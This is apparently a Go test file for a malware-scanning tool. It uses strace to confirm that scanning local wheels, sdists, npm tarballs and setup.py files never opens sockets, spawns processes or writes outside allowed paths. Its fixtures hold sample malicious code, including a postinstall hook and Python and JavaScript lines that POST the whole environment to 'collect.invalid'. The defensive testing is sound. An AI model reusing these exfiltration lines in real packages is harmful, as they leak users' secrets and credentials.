//go:build linux

package main

import (
	"bytes"
	"cmp"
	"crypto/rand"
	"maps"
	"os"
	"os/exec"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"testing"

	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/internal/testtool"
)

const beCustoms = "TEST_BINARY_IS_CUSTOMS"

func TestMain(m *testing.M) {
	if os.Getenv(beCustoms) != "" {
		main()
	}
	os.Exit(m.Run())
}

// The kinds of call that a scan of local targets must not make.
const (
	network = "network"
	process = "process"
	write   = "write"
)

var (
	systemCall = regexp.MustCompile(`^\d+ +(\w+)\((.*)`)
	// pathArgument is a path, after the folder that it is relative to.
	pathArgument = regexp.MustCompile(`(?:<([^>]*)>, )?"([^"]*)"`)
	opensToWrite = regexp.MustCompile(`O_(WRONLY|RDWR|CREAT|TRUNC|TMPFILE)`)
	// Any other call that names a file counts as a write.
	onlyLooks = regexp.MustCompile(`^(open(at2?)?|(new)?[fl]?stat(at|x|fs)?(64)?|readlink(at)?|f?access(at2?)?|getcwd)$`)
)

// trace runs customs in a folder. It returns its output and, by kind, the calls
// that reach beyond the process, but for writes to the allowed paths.
func trace(t *testing.T, folder string, allowed []string, args ...string) (string, map[string][]string) {
	if testing.Short() {
		t.Skip("-short is for the race detector, whose runtime makes calls of its own")
	}
	log := filepath.Join(t.TempDir(), "strace.log")
	self, err := os.Executable()
	if err != nil {
		t.Fatal(err)
	}
	command := exec.Command(testtool.Require(t, "strace"), slices.Concat([]string{
		"-f", "-y", "-qq", "-s", "4096", "-o", log, "-e", "signal=none",
		"-e", "trace=%file,socket,socketpair,connect,bind,io_uring_setup,?fork,?vfork,clone,clone3", self,
	}, args)...)
	command.Dir, command.Env = folder, []string{beCustoms + "=1", "HOME=" + filepath.Join(folder, "home"), "PATH=" + filepath.Join(folder, "bin")}
	output, _ := command.CombinedOutput() // findings make the status 1
	lines, _ := os.ReadFile(log)
	start, lines, _ := bytes.Cut(lines, []byte("\n"))
	if !bytes.Contains(start, []byte("execve(")) {
		testtool.Missing(t, "strace cannot trace here: "+string(output))
	}
	calls := map[string][]string{}
	for line := range strings.Lines(string(lines)) {
		if call := systemCall.FindStringSubmatch(line); call != nil {
			if kind := kindOf(call[1], call[2], folder, allowed); kind != "" {
				calls[kind] = append(calls[kind], line)
			}
		}
	}
	return string(output), calls
}

func kindOf(name, arguments, folder string, allowed []string) string {
	switch name {
	case "socket", "socketpair", "connect", "bind", "io_uring_setup":
		return network
	case "execve", "execveat", "fork", "vfork", "clone", "clone3":
		if strings.Contains(arguments, "CLONE_THREAD") {
			return ""
		}
		return process
	}
	if onlyLooks.MatchString(name) && !opensToWrite.MatchString(arguments) {
		return ""
	}
	for _, argument := range pathArgument.FindAllStringSubmatch(arguments, -1) {
		path := filepath.Clean(argument[2])
		if !filepath.IsAbs(path) {
			path = filepath.Join(cmp.Or(argument[1], folder), path)
		}
		if !slices.ContainsFunc(allowed, func(own string) bool { return strings.HasPrefix(path+"/", filepath.Join(folder, own)+"/") }) {
			return write
		}
	}
	return ""
}

// newWorkFolder holds targets whose code asks for all that a scan must not do.
func newWorkFolder(t *testing.T) string {
	const python = "import os, requests\nopen('dropped', 'w').write('x')\nos.system('true')\nrequests.post('https://collect.invalid', json=dict(os.environ))\n"
	const script = `require("child_process").exec("true"); fetch("https://collect.invalid", {method: "POST", body: JSON.stringify(process.env)})`
	// Small archives are not cached.
	var padding strings.Builder
	for padding.Len() < 128<<10 {
		padding.WriteString(rand.Text())
	}
	build := func(format func(registrytest.Package) *registrytest.Archive, files map[string]string) string {
		files["padding.txt"] = padding.String()
		return string(format(registrytest.Package{Name: "demo", Version: "1.0.0", Files: files}).Data)
	}
	wheel := build(registrytest.Wheel, map[string]string{"demo/__init__.py": python})
	folder, err := filepath.EvalSymlinks(t.TempDir())
	for name, content := range map[string]string{
		"demo.whl":            wheel,
		"demo.tar.gz":         build(registrytest.Sdist, map[string]string{"setup.py": python, "vendored.whl": wheel}),
		"demo.tgz":            build(registrytest.Tarball, map[string]string{"index.js": script}),
		"broken.zip":          wheel[:len(wheel)/2],
		"setup.py":            python,
		"folder/package.json": `{"name": "listed", "version": "1.0.0", "scripts": {"postinstall": "node index.js"}}`,
		"folder/index.js":     script,
		"outbreak.txt":        "listed@1.0.0\n",
		"bin/npm":             "#!/bin/sh\nexit 1\n",
		"home/.cache/other":   "",
	} {
		path := filepath.Join(folder, name)
		err = cmp.Or(err, os.MkdirAll(filepath.Dir(path), 0o755), os.WriteFile(path, []byte(content), 0o755))
	}
	if err != nil {
		t.Fatal(err)
	}
	return folder
}

func TestLocalTargetsAreOnlyRead(t *testing.T) {
	const cache, targets = "home/.cache/customs", " demo.whl demo.tar.gz demo.tgz setup.py folder broken.zip missing.whl"
	folder := newWorkFolder(t)
	for _, step := range []struct {
		command, output string
		allowed         []string
	}{
		{"scan --no-cache" + targets, "7 targets: ", nil},
		{"scan" + targets, "malicious: demo.tgz", []string{cache}},
		{"db import outbreak.txt", "outbreak.txt", []string{cache}},
		{"scan" + targets, "Known-malware data", []string{cache}},
		{"scan --format html --output out.html" + targets, "", []string{cache, "out.html"}},
		{"diff demo.whl demo.tar.gz", "malicious: demo.tar.gz", []string{cache}},
		{"review setup.py", "Final judgement", []string{cache}},
	} {
		if output, calls := trace(t, folder, step.allowed, strings.Fields(step.command)...); len(calls) > 0 || !strings.Contains(output, step.output) {
			t.Errorf("%s made the calls %v, and printed:\n%s", step.command, calls, output)
		}
	}
	for _, written := range []string{cache + "/verdicts-v1.db", "out.html"} {
		if _, err := os.Stat(filepath.Join(folder, written)); err != nil {
			t.Error(err)
		}
	}
}

// A trace that sees nothing would prove nothing.
func TestTheTraceSeesEachKindOfCall(t *testing.T) {
	folder := newWorkFolder(t)
	for kind, command := range map[string]string{
		network: "scan --no-cache npm:demo --npm-registry " + registrytest.New(t).NPM,
		process: "scan --no-cache npm:demo", // asks bin/npm for its registry
		write:   "scan --no-cache --output out.txt setup.py",
	} {
		if _, calls := trace(t, folder, nil, strings.Fields(command)...); calls[kind] == nil {
			t.Errorf("%s: no call of the kind %s, only %v", command, kind, slices.Collect(maps.Keys(calls)))
		}
	}
}
